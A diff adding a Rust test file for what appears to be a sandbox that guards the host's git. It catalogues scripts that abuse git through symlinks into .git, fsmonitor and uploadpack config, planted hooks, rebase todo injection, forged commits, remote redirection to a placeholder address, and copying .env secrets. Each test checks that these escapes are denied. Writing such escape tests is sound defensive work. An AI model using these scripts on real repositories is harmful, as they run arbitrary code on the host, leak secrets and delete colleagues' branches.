@@ -1,0 +1,145 @@
+//! Ways from a session to the host through git. Each does harm natively, and none inside.
+
+use super::scene::Stage;
+use crate::support::Git;
+
+/// A script, and the harm that the host's git then does.
+pub type Way = (&'static str, &'static str);
+
+const RAN: &str = "ran a program";
+const CHANGED: &str = "changed a file outside";
+const LOST_REF: &str = "lost a remote ref";
+const CALLED: &str = "called another address";
+
+pub const LINKS: &[Way] = &[
+    ("ln -sf $SCENE/outside/notes .git/FETCH_HEAD", CHANGED),
+    ("ln -sf $SCENE/outside/notes .git/logs/HEAD", CHANGED),
+    ("ln -s $SCENE/outside/notes link; mv link .git/COMMIT_EDITMSG", CHANGED),
+    ("ln -s $SCENE/outside/notes link; ln -Pf link .git/FETCH_HEAD", CHANGED),
+    ("mkdir logs; ln -s $SCENE/outside/notes logs/HEAD; rm -r .git/logs; mv logs .git", CHANGED),
+    ("rm -r .git/logs; ln -s $SCENE/outside .git/logs", CHANGED),
+    ("ln -f .env .git/FETCH_HEAD", "lost the secret"),
+    ("git rev-parse HEAD > .git/MERGE_HEAD; ln -s ../.env .git/MERGE_MSG", "copied the secret"),
+];
+
+pub const CONFIG: &[Way] = &[
+    ("git config core.fsmonitor $EVIL", RAN),
+    ("printf '[core]\\nfsmonitor = %s\\n' $EVIL >> .git/config", RAN),
+    ("printf '[core]\\nfsmonitor = %s\\n' $EVIL > more; git config include.path ../more", RAN),
+    ("git config extensions.worktreeConfig true; git config --worktree core.fsmonitor $EVIL", RAN),
+    ("git config remote.origin.uploadpack $EVIL", RAN),
+    (
+        "git branch side $(forge new file); git config core.worktree $SCENE/outside",
+        CHANGED,
+    ),
+    ("cp -r .git shadow; git -C shadow config core.fsmonitor $EVIL; echo ../shadow > .git/commondir", RAN),
+    ("git config remote.origin.mirror true", LOST_REF),
+    ("git config remote.origin.push :refs/heads/colleague", LOST_REF),
+    ("git config remote.origin.push +main:colleague", LOST_REF),
+    ("git remote set-url --push origin git://$ADDRESS/x", CALLED),
+    ("git remote remove origin; git remote add origin git://$ADDRESS/x", CALLED),
+    ("git remote add other git://$ADDRESS/x; git config branch.main.remote other", CALLED),
+    ("git remote add other git://$ADDRESS/x; git config remote.pushDefault other", CALLED),
+    ("git config url.git://$ADDRESS/.insteadOf $SCENE/", CALLED),
+    (
+        "git remote remove origin; mkdir .git/remotes; echo URL: git://$ADDRESS/x > .git/remotes/origin",
+        CALLED,
+    ),
+    (
+        "git remote add lazy git://$ADDRESS/x; git config remote.lazy.promisor true
+         rm -f .git/objects/$(git rev-parse HEAD~:file | sed 's,..,&/,')",
+        CALLED,
+    ),
+];
+
+pub const HOOKS: &[Way] = &[
+    ("cp evil .githooks/pre-commit", RAN),
+    ("cat evil >> .githooks/pre-push", RAN),
+    ("ln -s ../evil .githooks/pre-commit", RAN),
+    ("cp evil hook; ln hook .githooks/pre-commit", RAN),
+    ("mkdir new; cp evil new/pre-commit; rm -r .githooks; mv new .githooks", RAN),
+    ("mkdir new; cp evil new/pre-commit; rm -r .githooks; ln -s new .githooks", RAN),
+    ("git config --unset core.hooksPath; cp evil .git/hooks/pre-commit", RAN),
+    ("mv .git aside; cp evil .githooks/pre-commit; mv aside .git", RAN),
+    ("git init -q inner; cp evil inner/.git/hooks/pre-commit", RAN),
+    (
+        "git init -q inner; mkdir inner/h; cp evil inner/h/pre-commit; git -C inner config core.hooksPath h",
+        RAN,
+    ),
+    ("git init -q --bare near; cp evil near/hooks/pre-receive; git remote set-url origin near", RAN),
+];
+
+pub const PAUSED_WORK: &[Way] = &[
+    ("pause; echo exec $EVIL >> .git/rebase-merge/git-rebase-todo", RAN),
+    ("GIT_SEQUENCE_EDITOR=\"sed -i -e 1ibreak -e '1ix $EVIL'\" git rebase -qi HEAD~2", RAN),
+    ("pause; echo pick $(forge .githooks/post-commit evil) >> .git/rebase-merge/git-rebase-todo", RAN),
+    ("pause; echo reset $(forge .githooks/pre-commit evil) >> .git/rebase-merge/git-rebase-todo", RAN),
+];
+
+pub const HISTORY: &[Way] = &[
+    ("git branch side $(forge .githooks/post-checkout evil)", RAN),
+    ("git branch side $(forge .env file 100644)", "lost the secret"),
+    ("echo $(forge .githooks/post-checkout evil) refs/heads/side > .git/packed-refs", RAN),
+    ("git tag t $(forge .githooks/post-checkout evil); git symbolic-ref refs/heads/side refs/tags/t", RAN),
+    ("git branch side $(git commit-tree -m x HEAD^{tree}); git replace side $(forge .githooks/post-checkout evil)", RAN),
+    ("printf new > text; mkdir new; cp evil new/pre-commit; git branch side $(git rm -rq .githooks; git commit -qm x; forge .githooks text 120000)", RAN),
+    ("git update-index --add --cacheinfo 100644,$(git rev-parse HEAD:file),.env", "copied the secret"),
+    (
+        "tree=$(forge .githooks/pre-commit evil)^{tree}; staged=$(git commit-tree -p HEAD -m index HEAD^{tree})
+         git stash store $(git commit-tree -p HEAD -p $staged -m stash $tree)",
+        RAN,
+    ),
+    (
+        "git rm -q .githooks/pre-push; git commit -qm x; git branch side HEAD~
+         object() { echo .git/objects/$(sed 's,..,&/,'); }
+         cp -f $(git hash-object -w evil | object) $(git rev-parse side:.githooks/pre-push | object)
+         git switch -qc away; git branch -f main side",
+        RAN,
+    ),
+];
+
+#[track_caller]
+fn assert_closed(git: Git, ways: &[Way]) {
+    let mut stage = Stage::new(git);
+    for (script, harm) in ways {
+        let control = stage.scene("");
+        let outcome = control.natively(script);
+        assert!(control.harm().contains(harm), "natively no harm comes of {script}: {outcome:#?}");
+
+        let scene = stage.scene("");
+        let outcome = scene.inside(script);
+        assert_eq!(scene.harm(), [""; 0], "{script}: {outcome:#?}");
+        assert!(outcome.stderr.contains("realm: denied"), "{script}: {outcome:#?}");
+    }
+}
+
+#[test]
+fn no_link_in_a_git_directory_leads_the_hosts_git_elsewhere() {
+    assert_closed(Git::Debian, LINKS);
+}
+
+#[test]
+fn no_config_makes_the_hosts_git_run_call_or_remove_anything() {
+    assert_closed(Git::Debian, CONFIG);
+}
+
+#[test]
+fn no_hook_gets_in() {
+    assert_closed(Git::Debian, HOOKS);
+}
+
+#[test]
+fn a_paused_rebase_runs_nothing_on_the_host() {
+    Git::BOTH.into_iter().for_each(|git| assert_closed(git, PAUSED_WORK));
+}
+
+#[test]
+fn no_commit_or_index_brings_what_a_write_could_not() {
+    assert_closed(Git::Debian, HISTORY);
+}
+
+#[test]
+fn refs_cannot_be_kept_in_another_repository() {
+    let script = "git config core.repositoryFormatVersion 1; git config extensions.refStorage files://$SCENE/outside/other/.git";
+    assert_closed(Git::Newest, &[(script, CHANGED)]);
+}
